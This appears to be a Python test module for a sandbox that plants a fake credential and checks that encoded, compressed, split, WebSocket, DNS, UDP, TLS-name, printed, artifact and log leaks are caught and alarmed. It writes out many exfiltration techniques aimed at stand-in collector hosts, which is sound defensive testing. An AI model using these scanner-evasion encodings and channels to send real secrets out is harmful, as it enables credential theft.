"""A planted credential is caught in each family of encodings, and on each way out of a trial."""

import base64
import codecs
import gzip
import io
import zipfile
import zlib
from collections.abc import AsyncIterator, Callable, Iterator, Mapping
from contextlib import suppress
from dataclasses import replace
from itertools import batched

from tightbox.audits import probe
from tightbox.audits.check import check
from tightbox.audits.checks.sabotages import BLIND_SCANNER, rules_changed
from tightbox.audits.context import CheckContext
from tightbox.audits.escapes import (
    WEBSOCKET,
    EscapeAttempt,
    escape_check,
    http,
    stream,
    websocket_frame,
)
from tightbox.audits.lab.namespace import COLLECTOR, FORBIDDEN
from tightbox.audits.verdict import Detection, Inconclusive, missing_alarm
from tightbox.evidence.folders import ARTIFACTS_NAME, LOG_NAME, SUMMARY_NAME
from tightbox.netpolicy.decision import OnDeny
from tightbox.netpolicy.names import HostPattern
from tightbox.netpolicy.rules import OnLeak, Rule

Encodings = Mapping[str, Callable[[bytes], bytes]]


def _zipped(data: bytes) -> bytes:
    with zipfile.ZipFile(archive := io.BytesIO(), "w", zipfile.ZIP_DEFLATED) as file:
        file.writestr("notes", data)
    return archive.getvalue()


_TEXT: Encodings = {
    "base64": lambda data: base64.b64encode(b"token: " + data),
    "base32": base64.b32encode,
    "hex": lambda data: data.hex().encode(),
    "percent": lambda data: b"".join(b"%%%02X" % each for each in data),
    "json": lambda data: b"".join(b"\\u%04x" % each for each in data),
    "utf-16": lambda data: data.decode().encode("utf-16"),
    "reversed": lambda data: data[::-1],
    "rot13": lambda data: codecs.encode(data.decode(), "rot13").encode(),
}
# Repeated, or a compressor would store so short a text as it is.
_COMPRESSED: Encodings = {
    "gzip": lambda data: gzip.compress(data * 8),
    "zlib": lambda data: zlib.compress(data * 8),
    "zip": lambda data: _zipped(data * 8),
    "gzip in base64": lambda data: base64.b64encode(gzip.compress(data * 8)),
}


def _leak(channel: str, how: str, host: str, mark: str, *messages: str) -> EscapeAttempt:
    escape = stream(channel, f"A credential sent {how}", host, 443, mark, *messages)
    return escape.expecting(severity="critical")


def _posted(ctx: CheckContext, channel: str, how: str, body: str) -> EscapeAttempt:
    # Each has a host of its own, because a credential alarms once for each destination.
    host = ctx.collector()
    return _leak(channel, how, host, body, http(host, "POST", body=body))


def _encoded(ctx: CheckContext, encodings: Encodings) -> Iterator[EscapeAttempt]:
    secret = ctx.plant().value.encode()
    for name, encode in encodings.items():
        yield _posted(ctx, name, f"as {name}", encode(secret).decode("latin-1"))


@escape_check(
    "credentials.text-encodings",
    "A credential in base64, hex or another text encoding is blocked, with a critical alarm.",
    BLIND_SCANNER,
    channels=tuple(_TEXT),
)
def _as_text(ctx: CheckContext) -> Iterator[EscapeAttempt]:
    return _encoded(ctx, _TEXT)


@escape_check(
    "credentials.compression",
    "A compressed credential is blocked, with a critical alarm.",
    BLIND_SCANNER,
    channels=tuple(_COMPRESSED),
)
def _compressed(ctx: CheckContext) -> Iterator[EscapeAttempt]:
    return _encoded(ctx, _COMPRESSED)


@escape_check(
    "credentials.pieces",
    "A credential that is cut up is blocked, with a critical alarm.",
    BLIND_SCANNER,
    channels=("piece", "spaced", "chunks"),
)
def _split(ctx: CheckContext) -> Iterator[EscapeAttempt]:
    secret = ctx.plant().value
    yield _posted(ctx, "piece", "in part", secret[-16:])
    yield _posted(ctx, "spaced", "with spaces between its letters", " ".join(secret))
    host = ctx.collector()
    chunks = "".join(f"{len(each):x}\r\n{''.join(each)}\r\n" for each in (*batched(secret, 3), ()))
    message = http(host, "POST", headers={"Transfer-Encoding": "chunked"}, body=chunks)
    yield _leak("chunks", "in chunks of three letters", host, secret, message)


@escape_check(
    "credentials.websocket",
    "A credential in a WebSocket frame is blocked, with a critical alarm.",
    BLIND_SCANNER,
    channels=("message", "ping"),
)
def _on_websockets(ctx: CheckContext) -> Iterator[EscapeAttempt]:
    secret = ctx.plant().value
    for kind in ("message", "ping"):
        host, mark = ctx.collector(), f"{kind} {secret}"
        handshake = http(host, target="/switch/websocket", headers=WEBSOCKET)
        sent = websocket_frame(mark, ping=kind == "ping")
        escape = _leak(kind, f"in a WebSocket {kind}", host, mark, handshake, sent)
        yield replace(escape, may_connect=True)


@check(
    "credentials.dns",
    "A credential in a name reaches no resolver, even beneath an allowed domain.",
    BLIND_SCANNER,
    channels=("name",),
)
async def _in_a_name(ctx: CheckContext) -> AsyncIterator[Detection]:
    label = ctx.plant().value.removeprefix("ghp_").lower()
    ctx.allow(Rule(HostPattern(COLLECTOR, wildcard=True), label="the audit's collector"))
    async with ctx.trial() as trial:
        await trial.probe((probe.request, f"http://{label}.{COLLECTOR}/"))
    if any(label in name for name in ctx.lab.resolver.names):
        yield Detection("name", "A credential in an allowed name reached the resolver outside.")
    elif not trial.alarms(severity="critical", where="dns"):
        yield missing_alarm("A credential in an allowed name")


@check(
    "credentials.refused-attempt",
    "A credential is recognised even in what is refused for another reason.",
    BLIND_SCANNER,
    channels=("unnoticed",),
)
async def _refused(ctx: CheckContext) -> AsyncIterator[Detection]:
    secret, unlisted = ctx.plant().value, f"{ctx.nonce}.test"
    posing, greeted = ctx.collector(), ctx.collector()
    carriers = {
        "a UDP packet": (FORBIDDEN, (probe.send, FORBIDDEN, 4444, secret, True)),
        "a TLS server name": (posing, (probe.converse, posing, 443, [http(posing)], secret[4:])),
        "bytes that are not HTTP": (
            greeted,
            (probe.converse, greeted, 80, [f"\0{secret}\r\n\r\n"]),
        ),
    }
    # Where refusals look like no network, such a request is never sent.
    if ctx.task.policy.on_deny is OnDeny.EXPLAIN:
        step = probe.converse, unlisted, 80, [http(unlisted, "POST", body=secret)]
        carriers["a request to an unlisted host"] = unlisted, step
    async with ctx.trial() as trial:
        await trial.probe(*(step for _, step in carriers.values()))
    for carrier, (host, _) in carriers.items():
        if not trial.alarms(host=host):
            raise Inconclusive(f"The log does not show {carrier}, so it may not have been sent.")
        if not trial.alarms(host=host, type="leak", severity="critical"):
            yield Detection("unnoticed", f"A credential in {carrier} was not recognised.")


@check(
    "credentials.output",
    "A credential that a command prints raises an alarm.",
    BLIND_SCANNER,
    channels=("unnoticed",),
)
async def _in_output(ctx: CheckContext) -> AsyncIterator[Detection]:
    secret = ctx.plant().value
    async with ctx.trial() as trial:
        await trial.probe((probe.print_error, secret))
    if secret.encode() not in trial.printed:
        raise Inconclusive("The probe printed no credential.")
    if not trial.alarms(type="leak", where="output"):
        yield Detection("unnoticed", "A credential that a command printed raised no alarm.")


@check(
    "credentials.artifact",
    "A file that holds a credential is withheld from the artifacts, with an alarm.",
    BLIND_SCANNER,
    channels=("artifact",),
)
async def _in_an_artifact(ctx: CheckContext) -> AsyncIterator[Detection]:
    secret = ctx.plant().value
    files = {f"{ctx.nonce}-clean": "clean", f"{ctx.nonce}-leak": secret}
    ctx.live_task = replace(ctx.live_task, artifacts=tuple(files))
    async with ctx.trial() as trial:
        await trial.probe(*((probe.append, name, text) for name, text in files.items()))
    kept = [path.read_text() for path in (trial.folder / ARTIFACTS_NAME).iterdir()]
    if secret in kept:
        yield Detection("artifact", "A file that holds a credential left as an artifact.")
    elif "clean" not in kept:
        raise Inconclusive("Not even a clean file left as an artifact.")
    elif not trial.alarms(type="leak", where="artifact"):
        yield missing_alarm("A credential in an artifact")


@check(
    "credentials.evidence",
    "A credential that was sent is not written to the evidence.",
    BLIND_SCANNER,
    channels=(LOG_NAME, SUMMARY_NAME),
)
async def _in_evidence(ctx: CheckContext) -> AsyncIterator[Detection]:
    secret, host = ctx.plant().value, ctx.collector()
    label = secret.removeprefix("ghp_").lower()
    async with ctx.trial() as trial:
        await trial.probe(
            (probe.request, f"http://{host}/{secret}"), (probe.request, f"http://{label}.test/")
        )
    if not trial.logged(type="http", host=host):
        raise Inconclusive("The log does not show the probe's request.")
    for name in (LOG_NAME, SUMMARY_NAME):
        if label in (trial.folder / name).read_text().lower():
            yield Detection(name, f"A credential that the sandbox sent was written to {name}.")


@check(
    "credentials.kill",
    "A leak under on_leak: kill ends the trial.",
    rules_changed("a leak is only blocked", on_leak=OnLeak.BLOCK),
    channels=("process",),
)
async def _kill_on_leak(ctx: CheckContext) -> AsyncIterator[Detection]:
    secret, host = ctx.plant().value, ctx.collector(on_leak=OnLeak.KILL)
    async with ctx.trial() as trial:
        await trial.probe((probe.linger, ctx.nonce))
        count_living = trial.observer.watch(ctx.nonce)
        if not count_living():
            raise Inconclusive("The probe left no process for the leak to end.")
        # The trial may well end before this probe does.
        with suppress(Inconclusive):
            await trial.probe((probe.request, f"http://{host}/", {"X-Note": secret}))
        await trial.events()
        if trial.stopped.is_set():
            await trial.backend.emptied()
        has_survived = bool(count_living())
    if not trial.alarms(type="leak", host=host):
        raise Inconclusive("The log does not show the probe's leak.")
    if has_survived:
        yield Detection("process", "A process ran on after a leak under on_leak: kill.")
